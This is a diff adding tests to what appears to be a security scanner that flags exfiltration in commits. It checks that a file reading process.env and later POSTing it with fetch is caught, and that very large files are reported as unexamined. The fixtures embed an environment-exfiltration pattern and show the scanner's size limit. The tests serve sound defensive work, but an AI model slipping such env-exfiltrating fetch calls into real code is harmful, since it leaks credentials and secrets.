@@ -39,6 +39,20 @@ test('a flow is found in any piece of a long file', async () => {
   expect(findings).toMatchObject([{ rule: 'patch/exfiltration', line: 30_001 }]);
 });
 
+describe('a flow whose ends stand far apart', () => {
+  const apart = (bytes: number) => ({
+    'a.js': `const all = process.env;\n${`// ${'note '.repeat(19)}.\n`.repeat(bytes / 100)}fetch('${URL}', { body: all });\n`,
+  });
+
+  test('is followed', async () => {
+    expect(await blockedBy(apart(900_000))).toEqual(['patch/exfiltration']);
+  });
+
+  test('leaves a very long file unexamined', async () => {
+    expect((await scanCommit(apart(1_200_000))).unexamined).toMatchObject([{ path: 'a.js', cause: 'limit' }]);
+  });
+});
+
 test('code that is nested too deeply is unexamined', async () => {
   const { unexamined } = await scanCommit({ 'a.js': `eval(atob(${'['.repeat(50_000)}${']'.repeat(50_000)}));` });
   expect(unexamined).toMatchObject([{ path: 'a.js', cause: 'limit' }]);
